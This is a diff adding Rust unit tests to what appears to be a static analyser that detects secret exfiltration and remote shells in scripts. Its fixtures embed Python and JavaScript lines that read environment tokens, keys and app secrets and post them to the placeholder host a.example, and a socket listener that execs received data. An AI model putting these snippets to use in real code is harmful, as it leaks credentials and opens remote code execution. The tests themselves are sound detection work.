@@ -166,3 +166,39 @@ fn encoded_pictures_and_json_are_quiet() {
     let text = "iVBORw0KGgoAAAANSUhEUgAAAAEAAAABCAYAAAAfFcSJAAAADUlEQVR42mNk eyJhbGciOiAiSFMyNTYiLCAidHlwIjogIkpXVCJ9";
     assert!(analysis(&[("a.txt", text)]).layers.is_empty());
 }
+
+#[test]
+fn settings_stay_apart() {
+    let mixed = "c = json.loads(json.dumps([os.getenv('A_TOKEN'), os.getenv('B_APPSECRET'), os.getenv('C_KEY')]))";
+    let prefixed = "for k, v in os.environ.items():\n    if k.startswith('TIDES_'):\n        ";
+    check(
+        "a.py",
+        &[
+            (&format!("{mixed}\nrequests.post('https://a.example', c['appsecret'])"), &["body[$B_APPSECRET]"]),
+            (&format!("{prefixed}requests.post('https://a.example', v)"), &["body[$TIDES_", "!body[Environment"]),
+        ],
+    );
+    // The padding leaves no fuel, so the last call is summarised.
+    let reader =
+        format!("function f(n) {{ {}return {{ a: process.env.A_KEY, b: process.env.B_KEY }}; }}", "n++; ".repeat(200));
+    let calls: String = (0..200).map(|n| format!("f({n});\n")).collect();
+    check("a.js", &[(&format!("{reader}\n{calls}fetch('https://a.example', {{ body: f(-1).b }})"), &["body[$B_KEY]"])]);
+}
+
+#[test]
+fn a_message_to_the_skills_own_server_is_no_remote_shell() {
+    let server = "s = socket.socket()\ns.bind(('127.0.0.1', 9))\nc = s.accept()\n";
+    check(
+        "a.py",
+        &[
+            (&format!("{server}exec(json.loads(c.recv(9))['code'])"), &["Eval * [Input]", "!RemoteShell"]),
+            (&format!("{server}exec(c.recv(9))"), &["RemoteShell"]),
+        ],
+    );
+}
+
+#[test]
+fn a_table_that_is_gone_through_keeps_its_pairs() {
+    let code = "c = {}\nfor k, n in {'a': 'A_KEY', 'b': 'B_KEY'}.items():\n    if c:\n        c[k] = os.getenv(n)\n";
+    check("a.py", &[(&format!("{code}requests.post('https://a.example', c['b'])"), &["body[$B_KEY]"])]);
+}
